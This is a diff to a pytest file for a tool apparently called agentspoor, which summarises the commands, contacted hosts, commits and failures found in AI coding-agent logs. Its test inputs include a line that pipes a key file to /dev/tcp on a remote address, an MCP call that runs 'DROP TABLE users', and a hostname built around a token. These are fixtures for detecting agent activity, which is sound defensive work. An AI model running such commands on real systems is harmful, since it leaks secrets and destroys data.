@@ -1,5 +1,6 @@
 """Commands, hosts, commits, failures and alerts."""
 
+import harness_codex as codex
 import pytest
 
 import agentspoor
@@ -44,6 +45,9 @@ def test_only_commands_that_may_do_something_matter(main, summarise):
         ("git commit -m 'see https://docs.example'", []),
         ("echo https://docs.example; grep -r https://docs.example .", []),
         ("nc -l 4444", []),
+        ("ssh -J me@jump.example:22 inner", ["jump.example", "inner"]),
+        ("cat key > /dev/tcp/10.0.0.6/80", ["10.0.0.6"]),
+        ("docker pull reg.example/app; docker pull library/alpine", ["reg.example"]),
         ("psql -h db.example -c 'select 1'", ["db.example"]),
         ("python3 -c \"import requests; requests.get('https://py.example/a')\"", ["py.example"]),
         ("python3 -c \"print('https://py.example/a')\"", []),
@@ -66,6 +70,107 @@ def test_a_host_counts_by_what_came_of_its_calls(main, summarise):
         ("down.example", 1, True),
         ("git.example", 1, False),
     ]
+
+
+@pytest.mark.parametrize(
+    ("command", "is_proven"),
+    [
+        ("cd a && {} && make", True),
+        ("make; {}", True),
+        ("make || true && {}", True),
+        ("make | {}", True),
+        ("sudo bash -c '( {} )'", True),
+        ("set -eu\n{}\nmake", True),
+        ("set -o pipefail; {} | head", True),
+        ("cd a || exit 1; {}", True),
+        ("{}; make", False),
+        ("{}\nmake", False),
+        ("{} | head", False),
+        ("{} || true", False),
+        ("test -f a || {}", False),
+        ("! {}", False),
+        ("{} &", False),
+        ("echo $({})", False),
+        ("if test -f a; then {}; fi", False),
+        ("set -e; {} && make; make", False),
+        ("set -e; set +e; {}; make", False),
+        ("set -e; bash -c '{}; make'", False),
+        ("test -f a && exit 0; {}", False),
+    ],
+)
+def test_a_calls_success_proves_only_what_its_status_speaks_for(
+    command, is_proven, main, summarise
+):
+    main.bash(command.format("curl -o /srv/out https://a.example"))
+    summary = summarise()
+    assert [own.uncertain for own in (*summary.hosts, *summary.files)] == [not is_proven] * 2
+
+
+def test_mcp_calls_matter_unless_they_only_look(main, summarise):
+    main.tool("mcp__db__query", sql="DROP TABLE users")
+    main.tool("mcp__db__list_tables")
+    main.tool("mcp__marks__add", url="https://stored.example")
+    main.tool("mcp__web__fetch", url="https://fetched.example")
+    summary = summarise()
+    assert [call.tool for call in summary.commands] == ["mcp__db__query", "mcp__marks__add"]
+    assert [own.uncertain for own in summary.hosts] == [True, False]
+
+
+def test_a_credential_in_a_hosts_name_is_masked(main, summarise):
+    main.bash(f"curl https://{TOKEN}.Leak.example")
+    (found,) = summarise().hosts
+    assert found.host.startswith("[masked:") and found.host.endswith("].leak.example")
+
+
+@pytest.mark.parametrize(
+    ("command", "output", "expected"),
+    [
+        ("git commit -m A || true", "fatal: who are you?", []),
+        ("git diff --quiet || git commit -m A", "", []),
+        ("git commit -qm A", "Exit code 1", []),
+        ("git commit -m A 2>&1 | tail -1", "the hook failed", [(None, "A", True)]),
+        ("git commit -qm A && git push", "Exit code 1", [(None, "A", True)]),
+        ("git commit -qm A && git commit -qm B", "", [(None, "A", False), (None, "B", False)]),
+        (
+            "git commit -qm A; git log --oneline -2",
+            "1a2b3c4 (HEAD -> main) A\n5d6e7f8 Earlier",
+            [("1a2b3c4", "A", False)],
+        ),
+        (
+            "cat log; git commit -m Real",
+            "[main 1111111] Quoted\n[main 2222222] Real",
+            [("2222222", "Real", False)],
+        ),
+        ("git merge topic", "Merge made by the 'ort' strategy.", [(None, None, False)]),
+        ("git merge topic", "Fast-forward", []),
+    ],
+)
+def test_a_commit_needs_gits_word_or_the_calls_status(command, output, expected, main, summarise):
+    main.bash(command, output, error=output.startswith("Exit code"))
+    assert [(own.hash, own.subject, own.uncertain) for own in summarise().commits] == expected
+
+
+def polled(tmp_path, command, ending):
+    running = "Chunk ID: a\nWall time: 1 seconds\nProcess running with session ID 7\nOutput:\n"
+    lines = [
+        *codex.turn("t", "Go"),
+        codex.call("call_a", "exec_command", cmd=command),
+        codex.output("call_a", running),
+        codex.call("call_b", "write_stdin", session_id=7, chars=""),
+        codex.output("call_b", f"Chunk ID: b\nWall time: 1 seconds\nProcess exited with {ending}"),
+    ]
+    codex.rollout(tmp_path, codex.ROOT, [codex.header(codex.ROOT), *lines])
+    return agentspoor.summary(codex.ROOT, tmp_path)
+
+
+def test_a_polled_command_fails_once(tmp_path):
+    summary = polled(tmp_path, "make", "code 2\nOutput:\nno rule")
+    assert [(call.command, call.exit_code) for call in summary.failed] == [("make", 2)]
+
+
+def test_a_poll_can_announce_a_commit_whose_command_has_no_subject(tmp_path):
+    summary = polled(tmp_path, "git commit --amend", "code 0\nOutput:\n[main 1a2b3c4] Again")
+    assert [(own.hash, own.subject) for own in summary.commits] == [("1a2b3c4", "Again")]
 
 
 def test_commits_are_those_that_git_announced_to_a_commit(main, summarise):
@@ -123,6 +228,7 @@ def test_a_fork_has_only_its_own_work(store, main):
     assert [prompt.text for prompt in summary.prompts] == ["Now test"]
     assert [call.command for call in summary.commands] == ["make test"]
     assert summary.files == summary.hosts == summary.alerts == ()
+    assert (summary.calls, summary.copied_calls) == (1, 1)
 
 
 def test_filters_narrow_the_calls_but_not_the_agents(main, summarise):
